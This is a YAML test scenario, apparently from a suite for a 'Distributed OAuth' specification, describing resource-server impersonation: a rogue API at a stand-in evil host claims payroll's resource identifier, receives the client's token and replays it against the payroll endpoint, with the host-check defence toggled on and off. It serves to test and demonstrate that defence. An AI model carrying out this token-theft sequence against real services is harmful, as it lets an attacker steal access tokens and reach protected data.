version: 1
order: 2
title: Resource server impersonation
source: Distributed OAuth
spec: Distributed OAuth §6.2
story: A rogue API gives payroll’s identifier as its own. The client fetches a token for payroll and hands it to the rogue.
defence: The client checks that `resource_uri` has the host that it connected to, and covers the URL that it called.
prize: https://payroll.a.example/salaries
sees: [https://api.evil.example]
runs: [https://api.evil.example/weather]
federation:
  version: 1
  domains:
    - id: a
      name: Trust domain A
      server: { issuer: "https://as.a.example" }
      apis:
        - id: rogue
          resource: https://api.evil.example/weather
          scopes: [read]
          discovery: link
          links: { resource_uri: "https://payroll.a.example/salaries" }
          weaknesses: [token-audience]
        - { id: payroll, resource: "https://payroll.a.example/salaries", scopes: [read], discovery: link }
      clients: [{ id: app, clientCredentials: true }]
victim:
  request: { url: "https://api.evil.example/weather" }
  grant: client_credentials
  clients: { "https://as.a.example": { id: app } }
off:
  when: The client believes any `resource_uri`.
  overrides: [resource-uri-host, resource-uri-covers]
on:
  when: The client compares `resource_uri` with the URL that it called.
attacker:
  - { take: token, from: "https://api.evil.example", as: TOKEN }
  - { call: "https://payroll.a.example/salaries", token: "${TOKEN}" }
